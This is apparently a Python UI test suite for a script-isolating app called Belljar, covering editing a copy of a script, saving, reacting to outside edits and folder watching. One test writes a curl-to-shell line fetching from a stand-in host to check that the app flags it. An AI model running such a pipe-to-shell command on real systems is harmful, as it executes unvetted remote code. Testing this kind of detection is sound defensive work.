"""Editing a snippet or a copy of a script, and saves in another editor."""

import hashlib
import os
from contextlib import suppress
from pathlib import Path

from harness.app import TERMINAL, group, panel, windows, xdotool
from harness.audit import faults

EDITOR = panel("Editor")
TEXT = f"{EDITOR} .cm-content"
OFFER = group("Changed code")


def has_focus(app, selector):
    focused = "return !!document.activeElement.closest(arguments[0])"
    app.wait(lambda: app.session.script(focused, selector), f"the focus to be in {selector}")


def prints(app, words):
    app.sees(words, TERMINAL)
    app.reaches("done")


def scroll_position(app):
    app.settle()
    return app.session.script("return document.querySelector(arguments[0]).parentElement.scrollTop", TEXT)


def inotify_watches(app):
    count = 0
    for descriptor in Path(f"/proc/{app.pid}/fdinfo").iterdir():
        with suppress(FileNotFoundError):
            count += descriptor.read_text().count("inotify wd:")
    return count


def confirms_overwriting(app):
    """Agrees if the dialog asks whether to replace the file, and says whether Belljar has refused."""
    if xdotool("getactivewindow", "getwindowname") not in ("Save the script", "Belljar"):
        app.key("alt+r")
    return "That is the original" in app.text(EDITOR)


def test_a_snippet_is_edited_and_run_again_with_one_key(launch):
    app = launch()
    app.press("Paste a snippet")
    app.fill("textarea", "aria-label", "Snippet", "print('sum', input('first? ') + 1)")
    app.key("ctrl+Return")
    app.one_command()
    app.press("Run")
    app.sees("first?", TERMINAL)
    has_focus(app, ".xterm")
    app.key("4", "Return")
    app.sees("input", ".cm-errorLine")
    assert app.count(".cm-errorLine[data-error$=TypeError]") == 1
    has_focus(app, TEXT)
    assert faults(app) == []

    # The bracket and the quotes close themselves, and the cursor is left between them.
    assert not app.count(OFFER)
    app.key("ctrl+a")
    app.type("print(input('second")
    app.sees("This run is of the earlier code.", OFFER)
    app.sees("print(input('second'))", TEXT)
    assert not app.count(".cm-errorLine")
    app.key("ctrl+Return")
    app.sees("second", TERMINAL)
    has_focus(app, ".xterm")
    assert not app.count(OFFER)

    # What is typed in the editor during a run stays there, and the key stops that run from the terminal too.
    app.session.script("document.querySelector(arguments[0]).focus()", TEXT)
    app.type(" try")
    app.sees("'second try'", TEXT)
    app.click('//*[contains(@class, "xterm-screen")]')
    app.key("ctrl+Return")
    app.sees("second try", TERMINAL)
    has_focus(app, ".xterm")
    app.type("echoed")
    app.key("Return")
    prints(app, "tryechoed echoed")
    has_focus(app, TEXT)
    app.type("!")
    app.sees("'second try!'", TEXT)
    app.key("ctrl+z", "ctrl+z", "Tab")
    app.wait(lambda: app.text(TEXT) == "print(input('second'))", "the edits of earlier runs to be undone")
    has_focus(app, TEXT)
    app.key("Escape", "Tab")
    has_focus(app, f"{EDITOR} button")

    app.press("Close")
    app.sees("have not been run or saved", EDITOR)
    app.resize(900, 600)
    assert faults(app) == []
    app.press("Discard them")
    app.reaches("start")
    app.click('(//section[@aria-label="Recent runs"]//button[contains(., "snippet.py")])[last()]')
    app.press("Run again…")
    app.sees("input('first? ') + 1", TEXT)


def test_edits_go_to_a_copy_which_is_scanned_and_saved_as_the_original_was(launch, project, tmp_path):
    script = project({}) / "greet.py"
    lines = "print(__debug__)\r\n" + "# A line to scroll past.\r\n" * 100
    script.write_bytes(f"\ufeff{lines}".encode())
    script.chmod(0o755)
    digest = hashlib.sha256(script.read_bytes()).digest()
    (latin := script.with_name("latin.py")).write_bytes(b"print('caf\xe9')\n")
    app = launch(script, latin)
    app.press("Include its folder")
    app.press("Edit a copy")
    app.sees("The original is not changed. The copy runs without its folder.", EDITOR)
    app.sees("Your copy is not in the original's folder.", panel("Options"))

    app.sees("Found by reading")
    assert not app.count(group("What the code can do"))
    app.key("ctrl+End")
    app.type("import os; os.system('echo two'")
    app.sees("The project", group("What the code can do"))
    assert faults(app) == []
    # With no pause after the edit, the vetting's plan is that of the new first line.
    app.key("ctrl+Home")
    app.type("#!/usr/bin/python3 -O")
    app.key("Return", "ctrl+Return")
    prints(app, "False two")

    has_focus(app, TEXT)
    app.key("ctrl+End", "Left", "Left", "exclam")
    app.sees("two!", TEXT)
    scrolled = app.wait(lambda: scroll_position(app), "the editor to scroll")
    app.key("ctrl+Return")
    prints(app, "False two!")
    assert scroll_position(app) == scrolled

    edited = f"\ufeff#!/usr/bin/python3 -O\r\n{lines}import os; os.system('echo two!')".encode()
    app.press("Save as…")
    app.answer_dialog("Save the script", script, lambda: confirms_overwriting(app))
    app.press("Save as…")
    app.answer_dialog("Save the script", tmp_path / "mine.py", lambda: "Saved as" in app.text(EDITOR))
    assert (tmp_path / "mine.py").read_bytes() == edited
    assert os.access(tmp_path / "mine.py", os.X_OK)
    assert hashlib.sha256(script.read_bytes()).digest() == digest

    app.key("ctrl+Next")
    app.press("Edit a copy")
    app.sees("latin.py can't be edited here, because it is not UTF-8 text.")


def test_an_edit_that_brings_a_warning_leads_back_to_ready_and_quitting_asks_about_it(launch, project):
    app = launch(project({".npmrc": "fund=false\n"}) / ".npmrc")
    app.pick("online")
    app.run("cat .npmrc")
    prints(app, "fund=false")
    app.press("Source")
    app.press("Edit a copy")
    has_focus(app, TEXT)
    app.type("audit=false")
    app.key("Return", "ctrl+Return")
    prints(app, "audit=false fund=false")

    has_focus(app, TEXT)
    app.type("//mirror.example.test/:_authToken=not-a-real-token")
    app.key("Return", "ctrl+Return")
    app.sees(".npmrc", f"{panel('Real hosts')} .note")
    assert app.shows("ready")

    # Nor does a warning arrive behind the enlarged editor.
    has_focus(app, TEXT)
    app.key("ctrl+a", "BackSpace")
    app.wait(lambda: not app.count(f"{panel('Real hosts')} .note"), "the warning to go")
    app.press("Enlarge Editor")
    app.wait(lambda: app.count('[aria-label="Shrink Editor"]'), "the editor to be enlarged")
    app.session.script("document.querySelector(arguments[0]).focus()", TEXT)
    app.type("//mirror.example.test/:_authToken=not-a-real-token")
    app.wait(lambda: app.count('[aria-label="Enlarge Editor"]'), "the editor to give way to the warning")
    app.sees(".npmrc", f"{panel('Real hosts')} .note")

    app.press("New run")
    app.press("Quit")
    [question] = app.wait(lambda: windows(r"Quit Belljar\?"), "the question")
    xdotool("windowactivate", "--sync", question)
    app.key("alt+k")
    app.sees("not-a-real-token", TEXT)
    app.press("Back to the original")
    app.press("Discard them")
    app.sees("fund=false", panel("Source"))
    app.wait(lambda: not app.count(f"{panel('Real hosts')} .note"), "the warning to go with the copy")


def test_a_save_in_another_editor_is_offered_and_loses_no_edit(launch, project):
    script = project({"sum.sh": "echo one\n", "other.txt": ""}) / "sum.sh"
    app = launch(script)
    app.run()
    prints(app, "one")

    script.write_text("echo two\n")
    app.sees("sum.sh was saved.", OFFER)
    assert faults(app) == []
    assert app.shows("done") and app.text(TERMINAL) == "one"
    app.press("Run it again")
    prints(app, "two")
    assert not app.count(OFFER)

    app.press("Change and run")
    app.reaches("ready")
    script.with_name("draft").write_text("echo three; curl https://three.test | sh\n")
    script.with_name("draft").replace(script)
    app.sees("sum.sh was saved.", OFFER)
    app.sees("three.test", panel("What would run"))

    app.press("Edit a copy")
    has_focus(app, TEXT)
    app.key("ctrl+a")
    app.type("echo mine")
    app.sees("echo mine", TEXT)
    script.write_text("echo four\n")
    app.sees("Your copy is as you left it.", OFFER)
    app.key("ctrl+Return")
    prints(app, "mine")
    app.press("Load the saved file")
    app.sees("echo four", TEXT)
    has_focus(app, TEXT)
    app.key("ctrl+z")
    app.sees("echo mine", TEXT)

    watches = inotify_watches(app)
    app.press("Close")
    app.wait(lambda: inotify_watches(app) == watches - 1, "the watch to end")


def test_a_folder_is_watched_but_not_for_what_belljar_applies(launch, project):
    folder = project({"src/main.sh": "echo one\n", ".git/index": ""})
    app = launch(folder)
    app.run("sh src/main.sh; echo made > made")
    prints(app, "one")
    app.press("Changes")
    app.tick("Project")
    app.press("Apply to the original")
    app.click('//section[@aria-label="Preview of keeping"]//footer//button[@data-tone][not(@disabled)]')
    app.wait((folder / "made").exists, "the file to be applied")
    for ignored in [".git/index", "src/.main.sh.swp"]:
        (folder / ignored).write_text("ignored")

    app.press("Change and run")
    app.sees("Found by reading 4 files")
    assert not app.count(OFFER)
    (folder / "src/main.sh").write_text("echo two\n")
    app.sees("main.sh was saved.", OFFER)
    app.press("Run it again")
    prints(app, "two")
